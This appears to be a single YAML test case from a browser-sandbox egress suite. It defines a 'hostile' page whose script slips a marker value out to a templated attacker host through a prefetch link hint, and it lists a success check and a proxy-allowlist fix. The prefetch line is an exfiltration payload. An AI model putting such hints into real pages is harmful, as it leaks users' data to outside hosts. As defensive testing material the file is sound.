id: browser/prefetch
kind: hostile
purpose: Carries data out in a hint to prefetch a page.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => load("link", { rel: "prefetch", href: "{{attacker-web.origin}}/{{mark}}" }));
    </script>
